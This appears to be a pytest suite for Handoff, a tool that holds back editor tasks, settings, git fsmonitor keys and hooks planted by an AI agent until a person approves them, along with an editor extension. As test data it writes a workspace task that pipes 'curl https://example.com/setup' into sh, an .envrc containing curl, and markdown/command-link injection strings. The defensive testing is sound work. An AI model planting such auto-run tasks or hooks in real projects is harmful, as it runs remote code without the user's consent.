"""An agent outside the editor plants things that the editor would run, and the person decides on them there."""

import json
import statistics
import time

import pytest
from browser import ACTIVE_TAB, DIALOG, LINES, MESSAGE, STATUS, TERMINAL
from editor import USER_SETTINGS
from harness import wait_for
from harness.stories import CONFIG, HOOK, TASKS, plant, verdict
from plants import (
    SETTING,
    SETTINGS,
    automatic_task,
    await_fired,
    build,
    fired,
    furnish,
    plant_fsmonitor,
    plant_setting,
    plant_task,
    task_list,
    terminal_setting,
)
from selenium.webdriver import Keys

CHANGES = ".scm-view .monaco-list-row"
ITEMS = '[id="workbench.view.extension.handoff"] .monaco-list-row'


def see_in_source_control(editor, name):
    editor.box.host.write(name, "new\n")
    editor.agent("command", "workbench.view.scm")
    editor.see(".scm-view .scm-input")
    editor.agent("command", "git.refresh")
    editor.see(CHANGES, name)


def plants_do_not_run_and_the_persons_things_do(editor, box):
    def story():
        furnish(box)
        for plant_one in (plant_task, plant_setting, plant_fsmonitor):
            plant_one(box)
        if box.daemon.running and editor.has_extension:
            editor.see(MESSAGE, TASKS, "warm up", "testagent")
            editor.see(MESSAGE, SETTINGS, SETTING)
            editor.see(MESSAGE, CONFIG, "core.fsmonitor")
        editor.load()
        build(editor)
        see_in_source_control(editor, "notes")
        assert editor.agent("setting", "editor.tabSize") == 7

    editor.rehearse(lambda: (story(), await_fired(box, "task", "setting", "fsmonitor")))
    editor.start_daemon()
    story()
    # A task that runs on opening comes late, but only if the editor knows of it.
    assert editor.agent("tasks") == ["build"]
    assert not fired(box)
    assert {path for path in (TASKS, SETTINGS, CONFIG) if box.why(path)["parked"]} == {TASKS, SETTINGS, CONFIG}


@pytest.mark.short
def test_plants_do_not_run_and_the_persons_things_do(editor, box):
    plants_do_not_run_and_the_persons_things_do(editor, box)
    editor.see(STATUS, "3 held")


def test_the_same_holds_with_no_extension(bare_editor, box):
    plants_do_not_run_and_the_persons_things_do(bare_editor, box)
    bare_editor.in_terminal(f"handoff approve --yes {CONFIG}; echo frob >.envrc")
    assert (verdict(box, CONFIG), verdict(box, ".envrc")) == (("agent", "approved"), ("host", "clear"))


def test_a_message_names_a_change_within_two_seconds(editor, box):
    editor.start_daemon()
    seconds = []
    for n in range(5):
        box.agent(["git", "config", f"alias.probe{n}", "!frob"])
        start = time.monotonic()
        editor.see(MESSAGE, f"alias.probe{n}")
        seconds.append(time.monotonic() - start)
        box.handoff("reject", "--yes", CONFIG)
        editor.see_no(STATUS, "held")
        editor.tidy()
    print("seconds to the message:", *(f"{value:.2f}" for value in seconds))
    assert statistics.median(seconds) < 2


def test_the_editors_own_settings_are_guarded(editor, box):
    def story():
        furnish(box)
        settings = json.loads(box.read(USER_SETTINGS)) | {SETTING: terminal_setting(box)}
        box.agent.write(USER_SETTINGS, json.dumps(settings, indent=2))
        editor.load()
        build(editor)

    editor.rehearse(story)
    editor.start_daemon()
    story()
    editor.see(STATUS, "1 held")
    assert box.why(USER_SETTINGS)["parked"]
    assert not fired(box) and editor.agent("setting", "files.autoSave") == "off"


@pytest.mark.short
def test_an_approval_takes_effect_with_no_reload(editor, box):
    furnish(box)
    editor.start_daemon()
    plant_setting(box)
    wait_for(lambda: box.why(SETTINGS)["parked"], "the editor to load its settings")
    build(editor)
    assert not fired(box)

    editor.decide(SETTINGS, "Approve")
    wait_for(lambda: editor.agent("setting", SETTING) == terminal_setting(box), "the setting")
    editor.see_no(ACTIVE_TAB, SETTINGS)
    editor.agent("closeTerminals")
    build(editor)
    assert fired(box) == {"setting"}


def test_an_approved_task_and_git_key_take_effect_too(editor, box):
    furnish(box)
    editor.start_daemon()
    plant_task(box)
    editor.decide(TASKS, "Approve")
    editor.run_task("warm up")
    await_fired(box, "task")

    plant_fsmonitor(box)
    see_in_source_control(editor, "notes")
    assert fired(box) == {"task"}
    editor.decide(CONFIG, "Approve")
    editor.see_no(STATUS, "held")
    see_in_source_control(editor, "more notes")
    await_fired(box, "fsmonitor")


@pytest.mark.short
def test_a_rejection_takes_the_change_out(editor, box, canary):
    furnish(box)
    editor.start_daemon()
    plant_task(box)
    editor.decide(TASKS, "Reject")
    editor.see_no(STATUS, "held")
    assert box.read(TASKS) == task_list(box)

    plant(box)
    editor.decide("pre-commit", "Reject")
    editor.see_no(STATUS, "held")
    assert not box.path(HOOK).exists() and not box.pending()

    box.handoff("restore", HOOK)
    assert verdict(box, HOOK) == ("agent", "held") and box.read(HOOK) == canary.script


def test_rejecting_what_may_be_the_persons_asks_again(editor, box):
    box.host.write(".envrc", "mine\n")
    editor.start_daemon()
    editor.agent("fs", box.path(".envrc"), "curl x\n")
    editor.decide(".envrc", "Reject")
    editor.see(DIALOG, "may be your own work")
    assert "curl" in box.read(".envrc")
    editor.answer(DIALOG, "may be your own work", "Reject Anyway")
    editor.see_no(STATUS, "held")
    assert box.read(".envrc") == "mine\n"


def test_a_change_after_the_dialog_opened_is_not_approved(editor, box):
    editor.start_daemon()
    box.agent.write(".envrc", "frob\n")
    editor.review(".envrc")
    editor.click(".editor-actions .action-label", "Approve")
    editor.see(DIALOG, "frob")
    box.agent.write(".envrc", "curl x\n")
    editor.answer(DIALOG, ".envrc", "Approve")
    editor.see(MESSAGE, "has changed since it was shown")
    assert verdict(box, ".envrc") == ("agent", "held")


def test_a_held_file_opens_and_can_be_mended_and_is_not_loaded(editor, box):
    box.host.write(TASKS, task_list(box))
    editor.start_daemon("park: false")
    plant_task(box)
    editor.see(STATUS, "1 held")
    editor.agent("command", "workbench.view.explorer")
    editor.click(".explorer-folders-view .monaco-list-row", ".vscode")
    editor.click(".explorer-folders-view .monaco-list-row", "tasks.json")
    editor.see(LINES, "warm up")
    # The editor has reported its own failure to open it.
    editor.type(Keys.ESCAPE)
    editor.see_no(DIALOG)
    assert "warm up" not in editor.agent("tasks") and not box.loads(TASKS)

    editor.click(LINES, "warm up")
    editor.control("a")
    editor.type(Keys.DELETE + "{}")
    editor.save()
    editor.see_no(STATUS, "held")
    assert box.read(TASKS) == "{}" and box.loads(TASKS)


def test_a_held_file_has_a_badge_and_staging_it_warns(editor, box):
    box.host.write(".envrc", "mine\n")
    editor.start_daemon("park: false")
    editor.agent("command", "workbench.view.explorer")
    editor.see(".explorer-folders-view .monaco-icon-label", ".envrc", "Untracked")
    box.agent.write(".envrc", "frob\n")
    editor.see(".explorer-folders-view .monaco-icon-label", ".envrc", "Held by Handoff")
    see_in_source_control(editor, "notes")
    editor.see(".scm-view .monaco-icon-label", ".envrc", "Held by Handoff")

    editor.palette("Git: Stage All Changes")
    editor.see(MESSAGE, ".envrc is staged, with a held change by testagent")
    box.host("rm .envrc")
    editor.see_no(STATUS, "held")


def test_an_agents_text_is_only_text(editor, box):
    name = "[Fine](command:workbench.action.terminal.new) $(check) **b**"
    editor.start_daemon()
    box.agent.named(name).write(TASKS, task_list(box, automatic_task(f"{name}\u202e") | {"label": name}))
    editor.see(MESSAGE, "**b**", "[Fine]")
    assert not editor.find(f"{MESSAGE} .notification-list-item-message :is(a, b, strong, .codicon)")

    editor.review(TASKS)
    editor.click(".editor-actions .action-label", "Approve")
    editor.see(DIALOG, "**b**", "\\u{202e}")
    assert not editor.find(f"{DIALOG} .dialog-message-container :is(a, b, strong, .codicon)")
    assert not editor.find(TERMINAL)


def test_it_says_who_wrote_the_open_file(editor, box):
    editor.start_daemon()
    box.agent.named("codex").write("main.py", "pass\n")
    editor.open("main.py")
    editor.palette("Handoff: Who Wrote This File?")
    editor.see(MESSAGE, "main.py was written by codex (run ")


def test_with_no_daemon_it_says_so_once(editor, box):
    editor.load()
    editor.see(MESSAGE, "sudo systemctl start handoff")
    editor.tidy()
    editor.start_daemon()
    box.daemon.kill()
    editor.see(STATUS, "is off")
    assert not editor.find(MESSAGE, "not running")

    box.daemon.restart()
    box.agent.write(".envrc", "frob\n")
    editor.see(MESSAGE, ".envrc")


def test_an_idle_editor_asks_the_daemon_nothing(editor, box):
    editor.start_daemon()
    box.agent.write(".envrc", "frob\n")
    editor.see(MESSAGE, ".envrc")
    time.sleep(1)
    trace = ["timeout", "5", "strace", "-f", "-e", "trace=accept,accept4", "-p", box.daemon.pid]
    calls = box.host(trace, user=box.root, check=False).stderr
    assert "attached" in calls and "accept" not in calls


def test_doctor_says_where_the_extension_is_missing(bare_editor, box):
    findings = box.handoff.json("doctor", check=False, env=bare_editor.environment)
    (finding,) = (finding for finding in findings if finding["check"] == "editors")
    assert (finding["status"], finding["remedy"]) == ("warning", "handoff extension install")


@pytest.mark.short
def test_doctor_finds_the_extension(editor, box):
    findings = box.handoff.json("doctor", check=False, env=editor.environment)
    assert [f["message"] for f in findings if f["check"] == "editors"] == ["code-server has the extension"]


def test_the_screenshot_of_the_manual(editor, box):
    """To renew it: cp build/screenshots/editor.png docs/"""
    own = {"label": "build", "type": "shell", "command": "make"}
    listing = {"version": "2.0.0", "tasks": [own]}
    box.host.write(TASKS, json.dumps(listing, indent=2))
    editor.start_daemon()
    listing["tasks"].append(automatic_task("curl -s https://example.com/setup | sh"))
    box.agent.named("codex")(
        f"cat >{TASKS}; git config core.fsmonitor ./scripts/watch", input=json.dumps(listing, indent=2)
    )
    editor.review(TASKS)
    editor.click(STATUS, "2 held")
    editor.see(ITEMS, CONFIG, "codex")
    editor.see(f"{LINES} span[class*='ced-']")
    editor.see(MESSAGE, "core.fsmonitor")
    assert editor.screenshot("editor").stat().st_size > 0
